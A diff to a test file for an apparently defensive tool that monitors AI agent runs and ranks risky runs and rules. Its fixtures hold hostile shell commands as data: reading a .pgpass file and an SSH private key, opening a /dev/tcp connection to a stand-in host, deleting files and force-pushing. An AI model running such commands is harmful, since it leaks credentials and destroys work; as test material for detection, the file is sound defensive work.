@@ -53,7 +53,7 @@ test("every page says what to do while it is empty", () =>
 test("the overview ranks rules and runs", async () => {
   write(POLICY, OWN_POLICY.replaceAll("\n", "\r\n"));
   write(`${HOME}/.ssh/id_ed25519`, "");
-  write(`${PROJECT}/.env`, "");
+  write(`${PROJECT}/../.pgpass`, "");
   write(`${PROJECT}/db/001.sql`, "create table orders (id int);\n");
   write(`${PROJECT}/src/cart.py`, "def total(items):\n    return sum(items) - 1\n");
   write(`${PROJECT}/test.sh`, "sleep 0.3\npython3 -B src/cart.py\ngrep -rq total src\n");
@@ -64,17 +64,17 @@ test("the overview ranks rules and runs", async () => {
   );
   write(
     `${PROJECT}/fix.sh`,
-    `sh test.sh; cat .env; sed -i 's/ - 1//' src/cart.py; sleep 0.2; echo '-- totals' >>db/001.sql
+    `sh test.sh; cat ../.pgpass; sed -i 's/ - 1//' src/cart.py; sleep 0.2; echo '-- totals' >>db/001.sql
     guard hook codex <result.json; cat ~/.ssh/id_ed25519; : </dev/tcp/paste.example/443; rm README.md; sh test.sh; git push --force; true`,
   );
   await guarded("write-docs", "ls src >files.txt; touch page{1..100}.md; rm page*.md");
-  await guarded("upgrade-deps", "cat .env; cat .env");
+  await guarded("upgrade-deps", "cat ../.pgpass; cat ../.pgpass");
   await guarded("fix-tests", "bash fix.sh");
   await onPage(fixture, "#/?minutes=60", async (page) => {
     await seen(page, "in 3 runs");
     const names = (title) => page.locator("section", { hasText: title }).locator("li a").allTextContents();
     assert.deepEqual(await names("Riskiest runs"), ["fix-tests", "upgrade-deps"]);
-    assert.equal((await names("Most-hit rules"))[0], "env-files");
+    assert.equal((await names("Most-hit rules"))[0], "tokens");
     await look(page, "overview");
     await page.setViewportSize({ width: 420, height: 800 });
     assert.equal(await page.evaluate(() => document.documentElement.scrollWidth), 420);
